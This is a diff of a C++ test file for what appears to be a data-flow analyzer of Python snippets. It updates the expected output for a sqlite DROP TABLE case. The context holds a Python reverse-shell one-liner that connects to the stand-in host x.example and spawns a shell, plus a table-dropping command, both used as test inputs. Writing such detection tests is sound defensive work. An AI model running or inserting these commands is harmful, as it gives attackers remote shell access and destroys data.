@@ -132,7 +132,8 @@ TEST_CASE("Python data flows to prints and sends") {
       {"import socket, os, pty; s = socket.create_connection(('x.example', 1)); os.dup2(s.fileno(), 0); "
        "pty.spawn('sh')",
        "connect x.example; sh sh fed ? < x.example"},
-      {"import sqlite3; sqlite3.connect('a.db').cursor().execute('DROP TABLE a')", "sql drop table a"},
+      {"import sqlite3; sqlite3.connect('a.db').cursor().execute('DROP TABLE a')",
+       "read a.db; sql drop table a"},
   };
   check_snippets(Language::python, kRows);
 }
